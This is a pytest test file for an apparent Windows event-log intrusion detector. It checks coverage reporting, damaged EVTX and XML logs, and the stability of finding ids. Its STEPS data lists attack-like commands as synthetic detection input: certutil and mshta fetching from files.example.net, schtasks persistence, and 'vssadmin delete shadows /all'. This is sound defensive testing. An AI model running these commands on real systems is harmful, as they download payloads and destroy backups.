"""What was read and not judged, damaged logs, ids, and evidence that grows."""

import gzip
import json
import struct
from collections import defaultdict
from datetime import UTC, datetime, timedelta
from itertools import combinations

import pytest
from hypothesis import given
from hypothesis import strategies as st

import tocsin
from tests.detectors.events.test_formats import NUMBERED, as_xml
from tests.detectors.events.test_scoring import EXPLORER, SHELL, WORD, add, scan
from tocsin.intake.source import Source
from tools.examples.events import DROPPED, HOST, SYSTEM, Log, intrusion, ordinary

MARCH = datetime(2026, 3, 1, tzinfo=UTC)
DEFENDER = "Microsoft-Windows-Windows Defender/Operational"


@pytest.fixture
def log():
    log = Log(MARCH)
    ordinary(log, 5)
    return log


def unjudged(report):
    return [(each.what, each.count, each.machine) for record in report.coverage for each in record.unjudged]


@pytest.mark.parametrize(
    ("channel", "code", "what"),
    [
        ("Security", 4727, "changes to accounts and groups"),
        ("Security", 4888, "requests for certificates"),
        ("Security", 6416, "other Security events"),
        ("System", 9999, "other System events"),
        ("Microsoft-Windows-Sysmon/Operational", 255, "other Sysmon events"),
        (DEFENDER, 5004, "changes to Defender's protection"),
        ("Microsoft-Windows-SMBServer/Security", 551, "events of Microsoft-Windows-SMBServer/Security"),
        ("Vendor/Operational", 4, "events of Vendor/Operational"),
    ],
)
def test_what_could_show_an_attack_and_is_not_judged_is_counted(log, channel, code, what):
    for _ in range(3):
        add(log, channel, code, LogonType=3)
    report = scan(log)
    assert (report.exit_status, report.coverage[0].status, unjudged(report)) == (2, "partial", [(what, 3, HOST)])


def test_events_of_no_interest_change_nothing(log):
    add(log, "Security", 4624, LogonType=5)
    add(log, "Security", 4634)
    add(log, "Microsoft-Windows-Audio/Operational", 65)
    assert scan(log).exit_status == 0


def test_a_channel_of_detections_is_not_ignored_in_a_folder(log, tmp_path):
    (tmp_path / "sysmon.jsonl").write_text("\n".join(log.lines))
    log.lines.clear()
    add(log, DEFENDER, 1116)
    (tmp_path / "defender.jsonl").write_text("\n".join(log.lines))
    assert [finding.title for finding in tocsin.scan(tmp_path).findings] == ["Defender found a threat"]


@pytest.mark.parametrize("other", ["pc4", "desk-07.example.net", ""])
def test_an_audited_machine_does_not_vouch_for_another_in_a_forwarded_log(log, other):
    add(log, "Security", 4634)
    log.lines[-1] = log.lines[-1].replace(HOST, other)
    (coverage,) = scan(log).coverage
    assert (coverage.status, "no process auditing" in coverage.notes[1], other in coverage.notes[1]) == (
        "partial",
        True,
        True,
    )


def test_an_event_that_an_export_leaves_as_prose_is_not_taken_for_judged():
    record = {"Id": 5136, "LogName": "Security", "TimeCreated": "2026-03-01T08:00:00Z", "Message": "Modified."}
    assert [count for _, count, _ in unjudged(tocsin.scan(Source("log", json.dumps([record]).encode())))] == [1]


@pytest.fixture(scope="module")
def evtx(shared):
    """A log that was closed, with 699 records."""
    return gzip.decompress((shared / "events/machines/moon_vm.original.evtx.gz").read_bytes())


def with_chunks(evtx, numbers):
    chunks = (evtx[4096 + 65536 * number :][:65536] for number in numbers)
    return evtx[:42] + struct.pack("<H", len(numbers)) + evtx[44:4096] + b"".join(chunks)


@pytest.mark.parametrize("numbers", [[], [0], [0, 2]])
def test_fewer_records_than_the_header_promises_are_counted(evtx, numbers):
    (record,) = tocsin.scan(Source("log", with_chunks(evtx, numbers), named=False)).coverage
    assert record.status in ("partial", "unassessed")
    assert (record.skipped > 0, record.read + record.skipped) == (True, 699)


@pytest.mark.parametrize(("name", "status"), [("Security.evtx", "unassessed"), ("Setup.evtx", "ignored")])
def test_an_empty_security_log_was_wiped(tmp_path, name, status):
    (tmp_path / name).write_bytes(struct.pack("<8s16xQ", b"ElfFile", 1).ljust(4096 + 65536, b"\0"))
    assert [record.status for record in tocsin.scan(tmp_path).coverage] == [status]


@pytest.mark.parametrize(
    ("start", "removed", "added", "most_lost"),
    [
        (0, 4096, 4096, 0),
        (4096 + 65536, 0, 1000, 0),
        (24_608, 1000, 1000, 0),
        (40_608, 1000, 1000, 2),
        (4096 + 60_000, 1000, 0, 6),
    ],
)
def test_zeros_in_an_evtx_lose_only_what_they_touch(evtx, start, removed, added, most_lost):
    (record,) = tocsin.scan(Source("log", evtx[:start] + bytes(added) + evtx[start + removed :])).coverage
    assert (record.status, record.read >= 699 - most_lost) == ("partial", True)
    assert any("damaged" in note or "cut off" in note for note in record.notes)


@pytest.mark.parametrize("at", [0, 1, 6])
def test_a_junk_line_loses_only_itself(log, at):
    intrusion(log)
    log.lines.insert(at, "%% junk %%")
    report = scan(log)
    assert (len(report.findings), report.coverage[0].status, report.coverage[0].skipped) == (1, "partial", 1)


@pytest.mark.parametrize("last", ["junk</Events>", "", "<Eve", as_xml(*NUMBERED[0])[20:] + "</Events>"])
def test_junk_or_a_cut_between_xml_events_is_noticed(last):
    report = tocsin.scan(Source("log", "".join(["<Events>", *(as_xml(*each) for each in NUMBERED), last]).encode()))
    assert (len(report.findings), report.coverage[0].status, report.coverage[0].read) == (1, "partial", 4)


def test_serial_dates_are_days_since_1900():
    text = f"time,event_id,pid,image,ppid,parent_image\n46095.33872,1,8,{SHELL},4,{WORD}\n"
    assert tocsin.scan(Source("log", text.encode())).findings[0].start == "2026-03-14T08:07:45"


def test_the_same_intrusion_months_later_has_another_id():
    march, september = Log(MARCH), Log(MARCH + timedelta(days=190))
    intrusion(march)
    intrusion(september)
    silenced = scan(march).findings[0].id
    assert scan(september).findings[0].id != silenced
    march.lines += september.lines
    assert scan(march).findings[0].id != silenced


def test_every_detail_has_one_type_in_all_kinds(cli, examples):
    types = defaultdict(set)
    for finding in cli("scan", examples, "--all", "--format", "jsonl").records("finding"):
        for name, value in finding["details"].items():
            # Elasticsearch takes a list for its items.
            types[name] |= {type(item) for item in (value if isinstance(value, list) else [value]) if item is not None}
    assert {"processes", "process_count"} <= types.keys()
    assert {name: found for name, found in types.items() if len(found) > 1} == {}


STEPS = (
    (WORD, SHELL, "/c dir"),
    # Flagged only together with its rarity.
    (EXPLORER, r"C:\Users\Public\Music\sync.exe", "a"),
    (rf"{SYSTEM}\services.exe", DROPPED, ""),
    (EXPLORER, rf"{SYSTEM}\certutil.exe", "-urlcache -f http://files.example.net/a a"),
    (EXPLORER, rf"{SYSTEM}\schtasks.exe", rf"/create /sc onlogon /tn a /tr {DROPPED}"),
    (EXPLORER, rf"{SYSTEM}\vssadmin.exe", "delete shadows /all"),
    (rf"{SYSTEM}\svchost.exe", rf"{SYSTEM}\mshta.exe", "http://files.example.net/a"),
)


@pytest.mark.slow
@given(
    seed=st.integers(0, 99),
    steps=st.lists(st.sampled_from(STEPS), min_size=1, max_size=3),
    copies=st.integers(0, 30),
    hosts=st.integers(1, 15),
)
def test_more_of_an_attack_or_more_hosts_never_lose_a_finding(seed, steps, copies, hosts):
    log = Log(MARCH)
    ordinary(log, 60, seed)
    for switches in combinations("abcdefgh", 4):
        log.start(EXPLORER, rf"{SYSTEM}\notepad.exe", " ".join(f"/{switch}" for switch in switches))
    for step in steps:
        log.start(*step)
    before = scan(log).findings
    for copy in range(copies):
        parent, image, arguments = steps[copy % len(steps)]
        log.start(parent, image, f"{arguments} {'-x ' * copy}")
    log.lines = [line.replace(json.dumps(HOST), f'"pc{host}"') for host in range(hosts) for line in log.lines]
    after = scan(log).findings
    for finding in before:
        kept = [each for each in after if set(finding.attack) <= set(each.attack)]
        assert len({each.entities.hosts[0] for each in kept}) == hosts
